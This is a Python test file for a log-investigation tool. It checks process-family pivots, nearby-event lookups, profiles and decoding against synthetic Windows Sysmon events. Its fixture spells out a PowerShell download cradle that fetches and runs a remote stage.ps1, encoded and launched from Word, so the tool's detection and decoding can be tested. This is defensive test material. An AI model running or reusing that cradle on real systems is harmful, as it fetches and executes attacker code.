"""The model's tools on events, and the calls that the bundled skills give as examples."""

import base64
import json
import re
from functools import partial

import pytest

from casework.analysis.citations import Citation
from casework.logs.measuring.request import measure_request
from casework.logs.pivots.nearby import nearby
from casework.logs.pivots.process import process_family
from casework.logs.pivots.profile import profile
from casework.records.browsing import EventFilter
from casework.records.errors import NotFoundError
from casework.records.facts import Measure
from casework.workspace.marks import CaseMarks
from tests.support.case_driver import PROJECT
from tests.support.scripted_model import call, says

SCRIPT = 'IEX (New-Object Net.WebClient).DownloadString("http://198.51.100.9/stage.ps1")'
ENCODED = base64.b64encode(SCRIPT.encode("utf-16-le")).decode()


def event(minute, number, host="WS-1.corp.example", **fields):
    channel = "Security" if number > 100 else "Microsoft-Windows-Sysmon/Operational"
    head = {"EventTime": f"2025-03-14T09:{minute:02}:00Z", "Hostname": host, "Channel": channel, "EventID": number}
    return json.dumps(head | fields) + "\n"


def start(minute, pid, name, parent_id, parent, command="", **more):
    images = {"Image": f"C:\\Windows\\{name}", "ParentImage": f"C:\\Windows\\{parent}"}
    ids = {"ProcessId": pid, "ParentProcessId": parent_id, "LogonId": "0x51", "User": "CORP\\alice"}
    return event(minute, 1, CommandLine=command or name, **images, **ids, **more)


def connects(minute, pid, name, address):
    return event(minute, 3, ProcessId=pid, Image=f"C:\\Windows\\{name}", DestinationIp=address, DestinationPort=80)


def logon(minute, domain, **more):
    who = {"TargetUserName": "Alice", "TargetDomainName": domain, "TargetLogonId": "0x51"}
    return event(minute, 4624, LogonType=10, IpAddress="203.0.113.50", **who, **more)


WINDOWS = "".join(
    [
        logon(0, "CORP", host="ws-1"),
        start(1, 10, "winword.exe", 4, "explorer.exe"),
        start(2, 20, "powershell.exe", 10, "winword.exe", f"powershell -enc {ENCODED}"),
        connects(3, 20, "powershell.exe", "198.51.100.9"),
        start(4, 30, "cmd.exe", 20, "powershell.exe"),
        logon(5, "OTHER", host="ws-2"),
        start(6, 40, "whoami.exe", 30, "cmd.exe"),
        start(30, 20, "powershell.exe", 4, "explorer.exe"),
        connects(31, 20, "powershell.exe", "192.0.2.1"),
    ]
)


def run(events, job, *arguments):
    table, output = events.loader.case_events(), []
    result = events.loader.run_on_events(table, partial(job, *arguments, table), output.append)
    return result, [json.loads(line) for line in b"".join(output).splitlines()]


def test_a_process_has_its_logon_family_and_acts_but_not_those_of_a_later_process_with_its_id(events):
    events.add(WINDOWS, "windows.json")
    family, rows = run(events, process_family, "S1:4")
    assert [(row["is"], row.get("depth"), row.get("ref")) for row in rows] == [
        ("logon", None, "S1:1"),
        ("ancestor", -2, None),
        ("ancestor", -1, "S1:2"),
        ("process", 0, "S1:3"),
        ("descendant", 1, "S1:5"),
        ("descendant", 2, "S1:7"),
        ("activity", None, "S1:4"),
    ]
    assert (family.events, family.cut) == (1, False)


@pytest.mark.slow
def test_a_logon_gives_its_session_until_the_host_uses_its_id_again(events):
    events.add(WINDOWS + logon(20, "CORP"), "windows.json")
    family, rows = run(events, process_family, "S1:1")
    assert (family.of_logon, [row["ref"] for row in rows]) == (True, ["S1:1", "S1:2", "S1:3", "S1:5", "S1:7"])


@pytest.mark.slow
def test_the_events_around_a_record_are_those_of_its_host_in_any_spelling(events):
    events.add(WINDOWS, "windows.json")

    def refs(ref, count, all_hosts=False, **where):
        wanted = measure_request(Measure.LIST, "", where, "", "", "").filter
        found, rows = run(events, nearby, ref, count, wanted, all_hosts)
        return [int(row["ref"][3:]) for row in rows], found.more_before, found.more_after

    assert refs("S1:5", 4) == ([1, 2, 3, 4, 5, 7, 8, 9], False, False)
    assert refs("S1:5", 1, all_hosts=True) == ([4, 5, 6], True, True)
    assert refs("S1:5", 1, action="connection") == ([4, 5, 9], False, False)
    with pytest.raises(NotFoundError, match="no record S1:99"):
        refs("S1:99", 1)


@pytest.mark.slow
def test_records_with_no_time_are_surrounded_by_the_lines_of_their_file(events):
    events.add("one\ntwo\nthree\nfour\n", "notes.log")
    found, rows = run(events, nearby, "S1:2", 1, EventFilter(), False)
    assert (found.scope, [row["summary"] for row in rows]) == ("in its file", ["one", "two", "three"])


@pytest.mark.slow
def test_a_profile_joins_spellings_keeps_domains_apart_and_offers_near_names(events):
    events.add(WINDOWS, "windows.json")
    totals, rows = run(events, profile, "account", "alice@corp.example", EventFilter(), None)
    assert (totals.events, rows[0]["spellings"]) == (6, ["CORP\\Alice", "CORP\\alice"])
    assert [row["ref"] for row in rows[1:3]] == ["S1:1", "S1:8"]
    assert [(row["host"], row["events"]) for row in rows if row["is"] == "related" and "host" in row] == [("WS-1", 6)]
    totals, rows = run(events, profile, "account", "alcie", EventFilter(), None)
    assert (totals.events, rows[0]["names"][0]) == (0, "Alice")
    totals, rows = run(events, profile, "host", "ws-1", EventFilter(after="2026-01-01"), None)
    assert (totals.events, rows) == (0, [{"is": "outside the span", "events": 8}])


@pytest.fixture
async def windows(desk, work):
    (work / "windows.json").write_text(WINDOWS)
    await desk.attach(work / "windows.json")

    async def rows(tool, **arguments):
        made = await desk.call(tool, **arguments)
        assert made.status.succeeded, made.error
        return made, [json.loads(line) for line in desk.output(made).splitlines()]

    return rows


@pytest.mark.slow
async def test_what_is_decoded_by_its_ref_is_evidence(desk, model, windows):
    _, rows = await windows("events__decode", ref="s1:3")
    assert rows == [{"ref": "S1:3", "field": "command", "encoding": "encoded PowerShell", "decoded": SCRIPT}]
    assert (await CaseMarks(desk.workspace, desk.case).records_of(Citation("E1", 1, 1))).refs == ("S1:3",)
    model.script(call("events__decode", ref="S1:3"), says("It fetched http://198.51.100.9/stage.ps1 [E2:1]."))
    assert {claim.verdict for claim in (await desk.ask()).assessment.claims} == {"supported"}


@pytest.mark.slow
async def test_the_overview_tells_the_last_triage_and_says_when_there_is_none_or_it_is_out_of_date(desk, work, windows):
    made, rows = await windows("events__overview")
    assert "No triage has been run" in made.summary
    assert {"not_logged", "host", "actions"} <= {row["coverage"] for row in rows}
    await desk.ask("/triage")
    made, (incident, *steps) = await windows("events__overview", incident="i1")
    assert (incident["steps"], "S1:3" in {step["ref"] for step in steps}) == (len(steps), True)
    assert "S1:3" in {
        row["ref"] for row in (await windows("events__profile", kind="host", name="ws-1"))[1] if "level" in row
    }
    marks = CaseMarks(desk.workspace, desk.case)
    cited = [set((await marks.records_of(Citation(made.id, line, line))).refs) for line in range(1, len(steps) + 2)]
    assert all(step["ref"] in refs for step, refs in zip(steps, cited[1:], strict=True))
    assert cited[0] == set().union(*cited[1:])
    (work / "later.log").write_text("text\n")
    await desk.attach(work / "later.log")
    made, rows = await windows("events__overview")
    assert "differ from that triage's" in made.summary
    assert {"coverage": "not_triaged", "sources": ["later.log"], "count": 1} in rows


@pytest.mark.slow
@pytest.mark.parametrize(
    "skill", sorted((PROJECT / "resources/skills").glob("*/SKILL.md")), ids=lambda path: path.parent.name
)
async def test_every_call_in_a_bundled_skill_runs(desk, windows, skill):
    text = skill.read_text(encoding="utf-8")
    assert set(re.findall(r"[a-z]+__[a-z]+", text)) <= {tool.name for tool in desk.workspace.tools()}
    values = {"ADDRESS": "203.0.113.50", "NAME": "alice", "REF": "S1:3", "TIME": "2025-03-14T09:00:00Z"}
    calls = re.findall(r"(?m)^ +(\w+__\w+) (\{.*\})$", re.sub("|".join(values), lambda word: values[word[0]], text))
    assert calls
    for tool, arguments in calls:
        assert tool in text.partition("allowed-tools:")[2].partition("\n")[0].split()
        await windows(tool, **json.loads(arguments))
